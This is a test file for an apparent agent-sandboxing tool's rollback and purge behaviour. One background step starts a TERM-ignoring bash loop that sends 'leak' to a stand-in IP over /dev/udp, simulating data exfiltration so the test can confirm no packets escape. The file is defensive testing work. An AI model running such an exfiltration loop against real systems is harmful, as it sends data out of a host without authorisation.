import t from 'tap';
import { CLI, Host } from '../testbed/host.js';

const THEIRS = `
  nft 'add table inet theirs; add chain inet theirs out { type filter hook output priority 0; }; add rule inet theirs out counter'
  ln -s /opt/package/dist/cli.js /usr/local/bin/agentguard
  mkdir /run/dbus /run/nscd; setfacl -m u:stranger:rx /run/nscd
  usermod --comment 'agentguard operator' stranger
  echo theirs >/usr/local/bin/sandbox-exec`;

const WAYS = {
  'agentguard rollback': 'agentguard rollback',
  'agentguard rollback with a damaged receipt': 'truncate -s 300 /var/lib/agentguard/receipt.json; agentguard rollback',
  'the script with no Node and a damaged receipt':
    'echo junk >/var/lib/agentguard/receipt.json; rm /usr/local/lib/agentguard/node; /usr/local/lib/agentguard/rollback',
};

for (const [name, rollback] of Object.entries(WAYS)) {
  t.test(name, async (t) => {
    const host = await Host.for(t);
    await host.must(THEIRS);
    const before = await host.snapshot();
    await host.must(`${CLI} install --allow good.test`);
    await host.must('sandbox-exec touch /tmp/left work; sandbox-exec curl -s https://good.test', { user: 'dev-user' });
    await host.background(
      'sandbox-exec bash -c \'trap "" TERM; while ((SECONDS < 90)); do echo leak >/dev/udp/198.51.100.66/7000; done\'',
    );
    await host.until('pgrep -u ai-sandbox');

    await t.test('keeps the data for root alone, and an install takes it up', async (t) => {
      t.match(await host.must(rollback), '/var/lib/agentguard-kept');
      t.equal(await host.world.forbiddenPackets(), 0, 'the agent ended before the table did');
      t.equal(await host.must('stat -c %U:%a /var/lib/agentguard-kept'), 'root:700\n');
      await host.must('useradd --system --no-log-init --uid 860 newcomer');
      await host.must(`${CLI} install`);
      t.match(
        await host.must('sandbox-exec sh -c "echo more >>work && curl -s https://good.test"', { user: 'dev-user' }),
        'hello',
      );
      t.equal((await host.decisions()).length, 2);
      await host.must(`${rollback} --purge; userdel newcomer`);
      const left = Object.keys((await host.snapshot()).files).filter((path) => !(path in before.files));
      t.same(left, []);
    });

    await t.test('with --purge leaves the host as it was', async (t) => {
      const clean = await host.snapshot();
      await host.must(`${CLI} install`);
      const installed = await host.snapshot();
      t.match(
        await host.must('agentguard rollback --dry-run; /usr/local/lib/agentguard/rollback --dry-run'),
        'Would delete the account',
      );
      t.same(await host.snapshot(), installed, 'a dry run changes nothing');
      await host.must(`${rollback} --purge`);
      t.same(await host.snapshot(), clean);
      t.match(await host.run(`${CLI} rollback`), { code: 0, stdout: /not installed/ });
    });
  });
}

t.test('a policy and directories from before the install stay', async (t) => {
  const host = await Host.for(t);
  await host.must(
    "mkdir -p /etc/agentguard /etc/nftables.d; printf 'version: 1\\nallow: [good.test]\\n' >/etc/agentguard/policy.yaml",
  );
  const before = await host.snapshot();
  for (const rollback of Object.values(WAYS)) {
    await host.install();
    await host.must(`${rollback} --purge`);
    t.same(await host.snapshot(), before);
  }
});
